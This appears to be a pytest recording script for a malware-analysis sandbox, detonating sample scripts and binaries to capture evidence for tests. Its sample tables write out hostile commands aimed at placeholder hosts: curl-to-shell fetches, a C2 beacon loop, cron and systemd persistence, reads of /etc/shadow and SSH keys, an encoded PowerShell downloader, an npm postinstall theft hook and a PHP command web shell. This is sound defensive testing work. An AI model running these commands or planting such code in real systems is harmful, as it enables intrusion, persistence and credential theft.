"""Records the runs in tests/recorded with real guests. pytest runs this file only when it is named."""
import hashlib
import io
import json
import os
import shutil
import tarfile
from pathlib import Path

import pytest

import packages
from appliance import MARKER, PROGRAMS, ROOT, SOURCES
from chains import CHAINS
from lures import LURES, prepare
from packing import zipped
from service import script
from test_lab import bare_world, world  # noqa: F401

BATCH = f'@echo off\r\nif not "%{MARKER}%"=="1" exit /b 99\r\n'
FETCH = script("curl -sS --max-time 20 http://gate.test/next.sh | sh")
EMPTY_DIGEST = hashlib.sha256().hexdigest()
CONTENTS = "script", "output", "dropped", "loaded", "memory", "screen", "original"
QUICK_DNS = "--env", "RES_OPTIONS=timeout:2 attempts:1"

# By the recording's name: a path, or a file's name and bytes; then the options.
LINUX = {
    "trivial": [("a.sh", script("echo hello"))],
    "dropper": [SOURCES / "dropper.sh", "--net", "air-gapped"],
    "miner": [SOURCES / "miner-dropper.sh"],
    "protocols": [SOURCES / "talker.py"],
    "persistence": [("a.sh", script(r"""echo '* * * * * root /usr/bin/touch /tmp/fired' >/etc/cron.d/job
printf '[Service]\nExecStart=/bin/sleep 1\n[Install]\nWantedBy=multi-user.target\n' >/etc/systemd/system/a.service
systemctl enable --now a; echo /usr/bin/id >/etc/profile.d/a.sh"""))],
    "files": [("a.sh", script("""mkdir d; cd d; for n in $(seq 30); do echo $n >$n.txt
head -c 99 /dev/urandom >$n.new; mv $n.new $n.txt.locked; rm $n.txt; done
ln -s /etc/passwd l; ln 1.txt.locked h; chmod 4755 h; chown user h; touch -d 2001-01-01 h; chattr +i h
echo '192.0.2.1 a.test' >>/etc/hosts; wc -c /root/.ssh/* /etc/shadow; ls /root"""))],
    "actions": [("a.sh", script("""sleep 9 & kill $!; mount -t tmpfs none /mnt; umount /mnt; unshare -n true
ping -c1 192.0.2.1; su user -c id; nc -l 4444 & sleep 1; kill $!"""))],
    "scan": [("a.sh", script("for port in $(seq 1000 1060); do nc -z -w1 192.0.2.7 $port; done"))],
    "beacon": [("a.sh", script("while true; do curl -s http://c2.test/poll >/dev/null; sleep 60; done")),
               "--guest-time", "330"],
    "missing-module": [("a.py", b"#!/usr/bin/python3\nimport absent\n")],
    "asleep": [("a.sh", script("read answer; sleep 900")), "--guest-time", "30"],
    "sandbox-check": [("a.sh", script("grep -qi hypervisor /proc/cpuinfo; cat /sys/class/dmi/id/sys_vendor >&2"))],
    "not-executed": [("a.bin", bytes(range(256)))],
    "archive": [("kit.zip", zipped({"worst.sh": script("wget -q worst.test/bot; chmod +x bot; ./bot"),
                                    "calm.sh": script("echo calm"), "README": b"Two scripts.\n"}))],
    "guest-down": [("a.sh", script("echo >/root/before; halt -f"))],
    "monitor-lost": [("a.sh", script("cd /sys/bus/virtio/drivers/virtio_console && echo virtio* >unbind"))],
}
IOT = {"iot-mips": [PROGRAMS / "bot.mips"], "iot-dynamic": [PROGRAMS / "dynamic.aarch64"],
       "iot-dropped": [("a.sh", script(f"""perl -e 'print pack "H*", "{(PROGRAMS / "bot.arm").read_bytes().hex()}"' >b
chmod +x b; ./b child""")), "--image", "iot"]}
WINDOWS = {
    "windows-dropper": [PROGRAMS / "dropper-32.exe"],
    "windows-registry": [PROGRAMS / "acts.exe", "--", "registry"],
    "windows-service": [PROGRAMS / "acts.exe", "--", "service"],
    "windows-message": [PROGRAMS / "acts.exe", "--guest-time", "60", "--", "message"],
    "windows-tools": [("a.bat", (BATCH + "schtasks /create /tn Job /tr calc.exe /sc daily\r\npowershell -e "
                                 "aQB3AHIAIABoAHQAdABwADoALwAvAGEALgB0AGUAcwB0AC8AYgA=\r\n"
                                 "type ..\\documents\\passwords.txt\r\n").encode())],
    "windows-unrun": [("a.ps1", b"Invoke-WebRequest http://a.test/b -OutFile b.exe; Start-Process b.exe\r\n")],
}
DEVELOPER = {
    "package-npm": [("left-trim-1.0.0.tgz", packages.npm(
        {"index.js": "require('absent')(); eval(atob('Y29uc29sZS5sb2coImRlY29kZWQiKQ=='))", "a.js": packages.JS_THEFT},
        scripts={"postinstall": "node a.js"}, dependencies={"absent": "^2.0.0"}))],
    "package-sdist": [("colourful-1.0.tar.gz", packages.sdist(""))],
    "package-php": [("a.php", (packages.PHP_GUARD + 'if ($c = $_GET["c"] ?? 0) system($c);').encode())],
}


def add(archive, name, content):
    entry = tarfile.TarInfo(name)
    entry.size = len(content)
    archive.addfile(entry, io.BytesIO(content))


def keep(folder, name):
    """Packs the evidence alone, with no owner or date. Memory dumps are emptied: they are large, and Debian's code."""
    with tarfile.open(ROOT / f"tests/recorded/{name}.tar.xz", "w:xz") as archive:
        for path in sorted(folder.rglob("*")):
            if path.is_file() and not path.name.startswith("report."):
                add(archive, str(path.relative_to(folder)), b"" if path.parent.name == "memory" else path.read_bytes())


def record(appliance, name, sample, *options):
    if isinstance(sample, tuple):
        (appliance.scratch / sample[0]).write_bytes(sample[1])
    else:
        shutil.copy(sample, appliance.scratch)
    keep(appliance.detonate(sample[0] if isinstance(sample, tuple) else sample.name, *options).folder, name)


@pytest.mark.parametrize("name", LINUX)
def test_linux(appliance, name):
    record(appliance, name, *LINUX[name])


@pytest.mark.parametrize("name", IOT)
def test_iot(appliance, iot_image, name):
    record(appliance, name, *IOT[name])


@pytest.mark.parametrize("name", WINDOWS)
def test_windows(appliance, windows_image, name):
    record(appliance, name, *WINDOWS[name])


@pytest.mark.parametrize("name", CHAINS)
def test_chain(appliance, windows_image, name):
    keep(appliance.detonate(*CHAINS[name](appliance)).folder, f"chain-{name}")


def test_ordinary_windows(appliance, windows_image):
    """Of each file in the folder that ORDINARY_WINDOWS names, only what it did is kept: nothing of its code."""
    with tarfile.open(ROOT / "tests/recorded/ordinary-windows.tar.xz", "w:xz") as archive:
        for sample in sorted(Path(os.environ["ORDINARY_WINDOWS"]).iterdir()):
            run = appliance.detonate(sample, "--guest-time", "60")
            assert run.verdict != "malicious", run.summary
            record = (run.folder / "run.json").read_text().replace(run.report["sample"]["sha256"], EMPTY_DIGEST)
            events = [line for line in (run.folder / "events.jsonl").read_text().splitlines(keepends=True)
                      if json.loads(line)["event"] not in CONTENTS]
            files = {"run.json": record.encode(), "events.jsonl": "".join(events).encode(), "input/sample": b"",
                     **{name: (run.folder / name).read_bytes() for name in ("capture.pcap", "simulated.jsonl")}}
            for name, content in files.items():
                add(archive, f"{sample.name}/{name}", content)


@pytest.mark.parametrize("name", DEVELOPER)
def test_developer(appliance, developer_image, name):
    record(appliance, name, *DEVELOPER[name])


@pytest.mark.parametrize("name", LURES)
def test_desktop(appliance, desktop_image, name):
    keep(appliance.detonate(*prepare(appliance, name)).folder, f"lure-{name}")


@pytest.mark.parametrize("mode", ["air-gapped", "simulated", "host-only", "full"])
def test_network(world, appliance, mode):  # noqa: F811
    record(appliance, f"net-{mode}", ("a.sh", FETCH), "--net", mode, *QUICK_DNS)


def test_url(service):
    number = service.start().request("POST", "/tasks/create/url", "url=http://files.test/a.sh",
                                     headers={"Content-Type": "application/x-www-form-urlencoded"}).json["task_id"]
    service.wait(number)
    keep(service.home / f"tasks/{number}", "url")
